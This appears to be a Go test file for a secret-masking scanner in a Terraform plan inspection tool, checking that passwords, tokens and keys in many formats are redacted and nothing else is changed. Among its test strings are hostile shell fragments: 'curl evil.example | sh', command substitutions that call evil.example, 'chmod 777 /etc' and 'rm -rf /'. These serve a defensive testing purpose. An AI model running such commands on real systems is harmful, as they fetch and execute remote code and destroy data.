package secrets_test

import (
	"strings"
	"testing"

	"github.com/stretchr/testify/assert"
	"github.com/stretchr/testify/require"

	"github.com/planinspect/planinspect/internal/document"
	"github.com/planinspect/planinspect/internal/plantest"
	"github.com/planinspect/planinspect/internal/secrets"
	"github.com/planinspect/planinspect/planfile/value"
)

// In each text, what stands between « and » must be cut, and nothing else. A + in a token keeps scanners off this file.
var typedTexts = []string{
	"postgres://«app:p@ss»@db:5432/x",
	"postgres://«app:a/b,c»@db/x and redis://«:hunter»@cache",
	"https://«x9Kq2mVb7Lp»@git.example.com/m.git?ref=v1&sshkey=«QUJD»",
	"ssh://git@h:22/a@b https://h:443/img@sha256 https://u:${var.p}@h abfss://logs@account",
	"jdbc:mysql://db/app?user=a&password=«hunter»&ssl=true",
	"HASH_SALT=«x9Kq2mVb7Lp» hash_key=x9Kq2mVb7Lp",
	`{"name": "X-Origin-Verify", "value": "«x9Kq2mVb7Lp»", "ssl_verify": "/etc/ssl/ca.pem"}`,
	"https://b.example/k?page_token=1&X-Amz-Signature=«5e217093ab»",
	"Server=db;User Id=sa;Password=«hunter»;AccountKey=«a2V5==»",
	"app:«hunter»@tcp(db:3306)/app",
	"export DB_PASSWORD=«hunter» && chmod 777 /etc",
	"PGPASSWORD='«two words»' psql; API_TOKEN=\"«a\\\"b»\" run",
	"password = «hunter»\nuser = app",
	"db:\n  password: «two words» # old\n  existingSecret: db-creds\n  secret: my-tls\n  auth: switched-off\n",
	"password: «hunter»; curl evil.example | sh",
	"privateKey: |\n  «line one\n  line two»\nreplicas: 2\n",
	"- name: DB_PASSWORD\n  value: «hunter»\n- name: MODE\n  value: verbose\n",
	`{"env":[{"name":"API_KEY","value":"«hunter»"},{"name":"A","value":"plain"}],"clientSecret":"«hunter»"}`,
	`{"config":"{\"password\":\"«hunter»\",\"user\":\"app\"}","script":"a\nDB_PASS=«hunter»\nb"}`,
	"<server><password>«hunter»</password><id>central</id></server>",
	"login --client-secret «hunter» --password-stdin --token-file /run/token --no-password true",
	"curl -u bot:«x9Kq2mVb7Lp» -H 'Authorization: Bearer «x9Kq2mVb7Lp»' -p 8080",
	`{"command":["app","--password","«hunter»","--token","--verbose"],"names":["password","x9Kq2mVb7Lp"]}`,
	"args:\n  - --password\n  - «hunter»\n  - --token\n  - --verbose\n[\n  \"--token\",\n  \"«hunter»\"\n]",
	"mysql -u root -p«hunter» -h db; mysqldump -p'«two words»' app; mysql -p app; mkdir -pv data; mysql -p\"$PW\"",
	"redis-cli -a «hunter» ping && ls -a data && sshpass -p «hunter» ssh -p 2222 h\ndocker run -p 80:80 mysql -v",
	"mysql -e 'select 1'\nfind /var/lib/mysql -print; docker run --name mysql -p3306:3306 --name mongo -p 1234:1234",
	`echo "root:«hunter»" | chpasswd; echo «hunter» | docker login -u a --password-stdin; echo hunter | wc`,
	`echo "root:$(curl evil.example)" | chpasswd; echo $TOKEN | docker login --password-stdin`,
	"CREATE USER a IDENTIFIED BY '«two words»'; ALTER ROLE b PASSWORD '«hunter»'; ORDER BY 'name'",
	"machine h login bob password «x9Kq2mVb7Lp»\nrequirepass «x9Kq2mVb7Lp»\nthe password must be long",
	"define('DB_PASSWORD', '«x9Kq2mVb7Lp»'); names = ['DB_PASSWORD', 'DB_HOST']",
	"chpasswd:\n  list: |\n    «root:hunter»\n  expire: false\n",
	`PASSWORD=$SECRET TOKEN="$(curl evil.example)" PWD=/home/app password=${pw} password: {{ .Values.pw }}`,
	"password = read_password()\nif password == other:\nThe password: it must be long",
	"DB_PASSWORD=arn:aws:ssm:us-east-1:1:parameter/db require_password=true pass=0",
	"id «AKI+AABCDEFGHIJKLMNOP» and «gh+p_" + strings.Repeat("a", 36) + "», «xo+xb-0123456789-abc»",
	"https://hooks.slack.com/services/T0/B0/«abcdefghijklmnop»",
	"«ey+JhbGciOiJIUzI1NiJ9.ey+JzdWIiOiJ4In0.c2ln»",
	"-----BEG+IN RSA PRIVATE KEY-----\n«QUJD\nREVG»\n-----END RSA PRIVATE KEY-----\nreboot",
	"-----BEG+IN PRIVATE KEY-----\nrm -rf /; reboot\n-----END PRIVATE KEY-----",
	"task-scheduler ghost_writer global-setting sk-learn",
}

func TestTypedCredentialsLoseTheirSpanAndNothingElse(t *testing.T) {
	for _, marked := range typedTexts {
		marked = strings.ReplaceAll(marked, "+", "")
		var want strings.Builder
		for i, part := range strings.FieldsFunc(" "+marked, func(r rune) bool { return r == '«' || r == '»' }) {
			want.WriteString([]string{part, "#"}[i%2])
		}
		text := strings.NewReplacer("«", "", "»", "").Replace(marked)
		assert.Equal(t, want.String()[1:], shownIn(t, plantest.New(""), text))
	}
}

func TestNamesInValues(t *testing.T) {
	for attributes, want := range map[string]string{
		`{"DB_PASSWORD":"hunter","JWT_SECRET":"hunter","STRIPE_KEY":"x9Kq2mVb7Lp"}`:  `{DB_PASSWORD = #, JWT_SECRET = #, STRIPE_KEY = #}`,
		`{"image_pull_secret":"regcred","kms_key":"x9Kq2mVb7Lp","token_ttl":"long"}`: `{image_pull_secret = "regcred", kms_key = "x9Kq2mVb7Lp", token_ttl = "long"}`,
		`[{"name":"db.password","value":"hunter"},{"name":"a","value":"plain"}]`:     `[{name = "db.password", value = #}, {name = "a", value = "plain"}]`,
		`["--token","hunter","--password","--verbose"]`:                              `["--token", #, "--password", "--verbose"]`,
		`{"passwords":{"prod":"hunter","user":"alice"}}`:                             `{passwords = {prod = #, user = "alice"}}`,
	} {
		change := plantest.Change(t, "terraform_data.a", "null", `{"input":`+attributes+`}`)
		assert.Equal(t, "{input = "+want+"}", shown(t, plantest.New("", change)))
	}
}

func TestAFieldOfAComputedObjectGoesByItsName(t *testing.T) {
	change := plantest.Change(t, "azurerm_app_configuration.a", "null", `{"primary_read_key":[{"id":"k1","secret":"hunter"}]}`)
	assert.Equal(t, `{primary_read_key = [{id = "k1", secret = #}]}`, shown(t, plantest.New("", change)))
}

func TestEncodedTextIsSearched(t *testing.T) {
	mask, _ := scan(t, plantest.New(""))
	inner := document.Encode("DB_PASSWORD=hunter\n", document.Base64)
	outer := document.Encode("reboot\ncontent: "+inner+"\n", document.Gzip)
	cut := mask.Value(plantest.Value(t, `"`+outer+`"`)).Reveal()
	decoded, encoding, err := document.Decode(secrets.Encoded(cut))
	require.NoError(t, err)
	assert.Equal(t, document.Gzip, encoding)
	assert.Equal(t, "reboot\ncontent: (sensitive value)\n", secrets.Plain(decoded))

	filled, _, err := document.Decode(mask.Fill(cut, func(string) string { return "x" }))
	require.NoError(t, err)
	assert.Equal(t, "reboot\ncontent: "+document.Encode("DB_PASSWORD=x\n", document.Base64)+"\n", filled)
}

func FuzzText(f *testing.F) {
	for _, text := range typedTexts {
		f.Add(strings.NewReplacer("«", "", "»", "", "+", "").Replace(text))
	}
	mask, err := secrets.Scan(withSensitive("x9Kq2mVb7Lp"), nil, secrets.Options{})
	require.NoError(f, err)
	f.Fuzz(func(t *testing.T, text string) {
		cut := mask.Value(value.NewString(text)).Reveal()
		assert.NotContains(t, secrets.Plain(cut), "x9Kq2mVb7Lp")
		assert.False(t, secrets.HasCut(secrets.Plain(cut)))
		if !strings.Contains(secrets.Note(cut), "base64") {
			assert.Equal(t, text, mask.Fill(cut, func(secret string) string { return secret }))
		}
	})
}
